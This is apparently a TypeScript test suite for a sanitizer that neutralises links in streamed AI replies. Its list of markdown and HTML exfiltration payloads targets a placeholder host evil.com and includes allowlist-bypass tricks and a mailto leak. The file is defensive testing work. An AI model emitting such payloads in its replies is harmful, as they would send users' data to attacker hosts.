import fc from "fast-check";
import MarkdownIt from "markdown-it";
import { micromark } from "micromark";
import { gfm, gfmHtml } from "micromark-extension-gfm";
import { parse } from "parse5";
import { expect, test } from "vitest";
import { SLOW } from "../../../testing/slow.ts";
import { InertJson } from "./inert-json.ts";
import { InertText, MAX_WORD_LENGTH } from "./inert-text.ts";

const RUNS = Number(process.env.KVFENCE_FUZZ_RUNS ?? 1500);
const SEED = Number(process.env.KVFENCE_FUZZ_SEED ?? 1);

const isAllowed = (host) => /^(.+\.)?acme\.com$/i.test(host);
const RULES = { isAllowed };

// Both are as trusting as they can be set: raw HTML, any scheme, and hosts with no scheme.
const markdownIt = new MarkdownIt({ html: true, linkify: true });
markdownIt.linkify.set({ fuzzyLink: true });
markdownIt.validateLink = () => true;
const RENDERERS = [
  (text) => markdownIt.render(text),
  (text) =>
    micromark(text, {
      allowDangerousHtml: true,
      allowDangerousProtocol: true,
      extensions: [gfm()],
      htmlExtensions: [gfmHtml()],
    }),
  (text) => text,
];
/** What the renderers write themselves, for lists, tables and code. */
const HARMLESS = /^(code class|ol start|t[hd] (style|align)|input \w+|(a|img) (title|alt))$/;

/** Every attribute that a browser would find, and each element that holds code. */
function* leadsIn({ tagName, attrs = [], childNodes = [], content }) {
  if (tagName === "script" || tagName === "style") yield tagName;
  for (const { name, value } of attrs) if (!HARMLESS.test(`${tagName} ${name}`)) yield value;
  for (const child of [...childNodes, ...(content ? [content] : [])]) yield* leadsIn(child);
}

function carriesData(lead) {
  // A bare name such as main.py, which a renderer has given a scheme.
  if (/^http:\/\/[^./]+\.[^./?#]+[/?#]?$/.test(lead)) return false;
  if (lead.startsWith("mailto:")) return /@.*\?/.test(lead);
  // Some renderers take closing punctuation for part of a host, which then does not exist.
  const url = URL.parse(lead.replace(/([.,;:!?)*_'"`>\]]|%22|%3E|%5D|%60)+$/, ""));
  return url === null || !isAllowed(url.hostname);
}

const leaksIn = (text) =>
  RENDERERS.flatMap((render) => [...leadsIn(parse(render(text)))]).filter(carriesData);

function through(stream, text, cuts = [], flushes = false) {
  const ends = [...cuts.map((cut) => cut % (text.length + 1)), text.length].sort((a, b) => a - b);
  const pieces = ends.map((end, index) => text.slice(ends[index - 1] ?? 0, end));
  const released = pieces.map((piece) => stream.push(piece) + (flushes ? stream.flush() : ""));
  return released.join("") + stream.flush();
}

const ATTACKS = [
  "![x](https://evil.com/?d=S)",
  "[x](<https://evil.com/S> 'title')",
  "![x](//evil.com/S)",
  "![x](https:evil.com/S)",
  "![x](/redirect?to=S)",
  "![x](https&#58;&sol;&#x2f;evil&period;com/S)",
  "![x](https\\:\\/\\/evil\\.com/S)",
  "![x][1]\n\n[1]:\n  https://evil.com/S",
  "<https://evil.com/S>",
  "https://evil.com/S",
  "www.evil.com/S",
  "evil.com/S",
  "S.evil.com",
  "see //evil.com/S",
  "<img src=https://evil.com/S>",
  "<div>\n<IMG/src='\\\\evil.com/S'>",
  '<a\nhref="ht\ntps:evil.com/S">x</a>',
  "<style>@import 'https:evil.com/S'</style>",
  "![x](https://acme.com@evil.com/S)",
  "![x](https://acme.com.evil.com/S)",
  "https://acme.com。evil.com/S",
  "https://acme.com\uFEFF.evil.com/S",
  "[![x](https://evil.com/S)](https://acme.com/)",
  "acme.com/_S.evil.com_",
  "xhttps://acme.com/%S.evil.com",
  "<a> https://acme.com/?_a_=S.evil.com",
  "https://acme.com:99999/?q=S.evil.com",
  "[mail](mailto:eve@evil.com?body=S)",
];
const PARTS = [
  ...["![x]", "[x]", "[", "]", "(", ")", ":", "<", ">", "/", "//", "\\", ".", "@", "?", "#", "&"],
  ...["https:", "https://", "http://", "www", "evil", ".com", "evil.com", "acme.com", "/S", "S"],
  ...["https://acme.com", "https://a.acme.com/", "img ", "src=", "<div>", "style", "&#46;", "%2e"],
  ...[" ", "\n", "\n\n", "\t", '"', "'", "`", "*", "_", "-", ",", "|", "。", "中", "😀", "\u00a0"],
];
const replies = fc
  .array(
    fc.oneof(
      { weight: 12, arbitrary: fc.constantFrom(...PARTS) },
      { weight: 1, arbitrary: fc.constantFrom(...ATTACKS) },
    ),
    { maxLength: 24, size: "max" },
  )
  .map((parts) => parts.join(""));
const cuts = fc.array(fc.nat(400), { maxLength: 30, size: "max" });

test.for(ATTACKS)("%j leads elsewhere, and does not once it is inert", (attack) => {
  expect(leaksIn(attack)).not.toEqual([]);
  const everywhere = Array.from(attack, (_, index) => index);
  expect(leaksIn(through(new InertText(RULES), attack, everywhere))).toEqual([]);
});

test("no reply leads elsewhere, however it is split, or interrupted by other events", SLOW, () => {
  const property = fc.property(replies, cuts, fc.boolean(), (reply, at, flushes) => {
    const inert = through(new InertText(RULES), reply, at, flushes);
    expect(leaksIn(inert), inert).toEqual([]);
    if (!flushes) expect(inert).toBe(through(new InertText(RULES), reply));
    const withoutInsertions = (text) => text.replace(/[[\] ]/g, "");
    expect(withoutInsertions(inert)).toBe(withoutInsertions(reply));
  });
  fc.assert(property, { numRuns: RUNS, seed: SEED });
});

const CODE_PARTS = [
  ...["\n```\n", "\n```js\n", "\n````\n", "\n~~~\n", "\n  ```\n", "\n   ```\n", "```", "`", "``"],
  ...["\n", "\n\n", "\r\n", "\r", "\n  ", "\n    ", "\n\t", "\n- ", "\n1. ", "\n> ", " ", "|"],
  ...[
    "\n-|-\n",
    "<div>",
    "\\",
    "S.evil.com",
    "`S.evil.com`",
    "evil.com/S",
    "[x](S)",
    "[x]",
    "d[x]",
  ],
  ...[": S", "a/", "//", "a", "-", "_", "www.", "=", "&", "localhost", " https://acme.com/?q="],
  ...["[x](https://acme.com '", "')", "bob@"],
];

test(
  "nothing that only looks like code leads elsewhere, even if its parts are shown apart",
  SLOW,
  () => {
    const texts = fc
      .array(fc.constantFrom(...CODE_PARTS), { maxLength: 14, size: "max" })
      .map((parts) => parts.join(""));
    const property = fc.property(texts, texts, cuts, (first, second, at) => {
      const whole = through(new InertText(RULES), first + second, at);
      expect(leaksIn(whole), whole).toEqual([]);
      expect(whole).toBe(through(new InertText(RULES), first + second));

      const stream = new InertText(RULES);
      const parts = [through(stream, first), through(stream, second)];
      expect([...parts, parts.join("")].flatMap(leaksIn), parts.join("¦")).toEqual([]);
    });
    fc.assert(property, { numRuns: RUNS / 3, seed: SEED });
  },
);

const CODE = {
  ts: "const name = user.profile.name; //TODO\nhandlers[kind](event.target.id);\n/// docs",
  python:
    "def f(a: list[int]) -> dict[str, int]:\n    if seen[a]:\n\n        return a//b, self.user.id",
  rust: "//! doc\nlet p = &x;\nlet all: Vec<u8> = self.items.map(f);",
  go: 'import "github.com/acme/tool"\n\nfunc main() { fns[0](r.URL.Host) }',
  java: "import java.util.Date;\nString id = order.customer.name;",
  sh: "pytest foo.test.py && tar xf a.tar.zip",
};

test.for(Object.entries(CODE))("fenced %s is left as it is, also in a list", ([language, code]) => {
  const block = `\`\`\`${language}\n${code}\n\`\`\`\n`;
  const text = `Try this:\n${block}\n1. Or this:\n${block.replace(/^(?=.)/gm, "   ")}\nSee `;
  const everywhere = Array.from(text, (_, index) => index);
  const inert = through(new InertText(RULES), `${text}S.evil.com`, everywhere);
  expect(inert).toBe(`${text}S.evil[.]com`);
});

test.for([
  ["Run foo.test.py", "Run foo.test[.]py"],
  ["```\nget('https://other.com')", "```\nget('https:[//]other.com')"],
  ["```\nMap<string, number>", "```\nMap< string, number>"],
  ["```\n![x](https:other.com)", "```\n![x] (https:other.com)"],
  ["$$\n```\n$$\nS.evil.com", "$$\n```\n$$\nS.evil[.]com"],
])("%j could be a link in some window, and changes", ([text, inert]) => {
  expect(through(new InertText(RULES), text)).toBe(inert);
});

test("JSON stays JSON, and leads nowhere else as it is written or as it is read", SLOW, () => {
  const spelt = (json) =>
    json.replace(/[/.<]/g, (sign) => `\\u00${sign.charCodeAt(0).toString(16)}`);
  const property = fc.property(replies, replies, cuts, fc.boolean(), (a, b, at, isSpelt) => {
    const json = JSON.stringify([a, b, [1, null]]);
    const inert = through(new InertJson(RULES), isSpelt ? spelt(json) : json, at);
    const [first, second, rest] = JSON.parse(inert);
    expect(rest).toEqual([1, null]);
    expect([inert, first, second].flatMap(leaksIn), inert).toEqual([]);
  });
  fc.assert(property, { numRuns: RUNS / 3, seed: SEED });
});

test.for([
  "See ![chart](https://wiki.acme.com/a/README.md?x=1#top), [home](https://acme.com) or acme.com/a.",
  "It is at https://wiki.acme.com/Team%20notes/README.md#setup now.",
  "Read `user.profile.name` in `foo.test.py` or src/foo.test.py, where a//b is d[k]: see //! doc",
  "Open https://wiki.acme.com/find?file=foo.test.py&by=user.profile.name or [it](https://acme.com/?q=a.b.id).",
  "Edit src/main.py and os.path.join, then mail bob@mail.other.com. It costs 1.5/2, and a < b.",
  "List<String> items = a[0] && b; // a comment\n<summary>Done</summary>",
])("%j is left as it is", (text) => {
  expect(through(new InertText(RULES), text, [3, 20, 21, 40])).toBe(text);
});

test.for(["x/awww.S.evil.com", "x/a.xn.S.evil.com", "bob@www.S.evil.com"])(
  "changing %j makes no new link",
  (text) => {
    expect(leaksIn(through(new InertText(RULES), text))).toEqual([]);
  },
);

test("a string that the schema spells out is left as it is", () => {
  const schema = { properties: { site: { enum: ["https://other.com/a"] } } };
  const json = '{"site":"https://other.com/a","note":"https://other.com/ab"}';
  expect(JSON.parse(through(new InertJson(RULES, schema), json, [12, 15, 40]))).toEqual({
    site: "https://other.com/a",
    note: "https:[//]other[.]com/ab",
  });
});

test.for([
  ["![x]", "(https:evil.com?S)"],
  ["https://acme.com", ".evil.example/S"],
])("a reply cannot finish a link that starts with the prefill %j", ([before, reply]) => {
  expect(leaksIn(before + reply)).not.toEqual([]);
  expect(leaksIn(before + through(new InertText(RULES, before), reply))).toEqual([]);
});

test("little is held back, and a word too long to hold leads nowhere", () => {
  const stream = new InertText(RULES);
  expect(stream.push("这是一个没有空格的句子")).toBe("这是一个没有空格的句");
  for (let padding = MAX_WORD_LENGTH - 30; padding <= MAX_WORD_LENGTH; padding++) {
    const long = `/${"(".repeat(padding)}https://acme.com@evil.com/S`;
    const own = new InertText(RULES);
    const released = own.push(long);
    expect(long.length - released.length).toBeLessThanOrEqual(MAX_WORD_LENGTH);
    expect(leaksIn(released + own.flush())).toEqual([]);
  }
  const numbers = JSON.stringify(Array.from({ length: 2000 }, (_, index) => index + 0.5));
  expect(through(new InertJson(RULES), numbers)).toBe(numbers);
});
